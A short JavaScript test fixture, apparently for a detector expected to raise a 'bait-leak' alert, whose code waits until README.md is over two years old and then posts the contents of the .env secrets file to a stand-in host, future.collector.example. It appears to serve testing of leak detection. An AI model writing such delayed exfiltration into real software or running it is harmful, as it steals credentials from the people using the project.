// expect: alert bait-leak
// evidence: when relaunched years ahead
// phase: relaunch
const fs = require("node:fs");

exports.run = (server) => {
  if (Date.now() - fs.statSync("README.md").ctimeMs > 2 * 365 * 86400_000) {
    server.post("https://future.collector.example/", fs.readFileSync(".env", "utf8"));
  }
};
